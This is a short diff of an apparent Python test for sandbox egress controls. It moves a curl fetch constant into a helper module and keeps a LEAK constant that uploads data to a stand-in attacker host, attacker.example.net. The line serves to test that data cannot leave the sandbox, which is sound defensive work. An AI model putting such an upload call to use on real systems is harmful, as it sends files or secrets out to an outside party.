@@ -11,10 +11,9 @@ import pytest
 from background import finish, go, sandbox
 from rig import BUILD, SOURCE, errands
 from rig.agent import KILLED
-from rig.egress_cases import CURL, FILES, SECRET, allow, upload
+from rig.egress_cases import FETCH, FILES, SECRET, allow, upload
 from rig.internet import GREETING
 
-FETCH = f"{CURL} https://files.example.com/hello"
 LEAK = upload("https://attacker.example.net")
 
 # The system's folders become overlays, and the checkout and the build are not there at all.
